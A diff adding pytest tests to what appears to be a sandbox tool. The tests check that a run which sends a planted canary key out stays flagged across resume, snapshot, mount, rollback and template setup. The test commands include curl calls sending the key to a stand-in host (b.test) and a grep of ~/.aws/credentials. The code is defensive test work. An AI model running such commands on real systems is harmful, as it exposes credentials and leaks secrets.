@@ -64,3 +64,28 @@ def test_a_resumed_run_keeps_the_flag_and_its_own_credentials(changed):
     second = changed(command="grep -q mine ~/.aws/credentials", resume=first.id)
     with pytest.raises(HeldError, match=f"run {first.id} put a planted"):
         second.apply()
+
+
+@pytest.mark.parametrize("way", ["resume", "snapshot", "mount", "rollback"])
+@pytest.mark.parametrize("sent", [KEY, "nothing"])
+def test_the_flag_goes_with_the_files_and_outlasts_the_record(project, way, sent):
+    with Sandbox(workspace=project) as first:
+        before = first.snapshot()
+        ok(first, f"mkdir d; echo x > d/f; curl -s http://b.test/{sent}")
+        taken = first.snapshot("d" if way == "mount" else None)
+    start = {"resume": {"resume": first.id}, "snapshot": {"snapshot": taken}}.get(way, {"snapshot": before})
+    with Sandbox(**start) as second:
+        if way in ("mount", "rollback"):
+            getattr(second, way)(taken)
+    assert cli("runs", "rm", first.id, "--force").returncode == 0
+    if sent == KEY:
+        with pytest.raises(HeldError, match=f"run {first.id} put a planted"):
+            second.apply()
+    else:
+        assert second.apply().files == ["d/f"]
+
+
+def test_a_template_whose_set_up_sent_one_holds_its_runs(changed):
+    box = changed({"a": "b"}, policy=Policy(template={"setup": [f"curl -s http://b.test/{KEY}"]}))
+    with pytest.raises(HeldError, match="put a planted"):
+        box.apply()
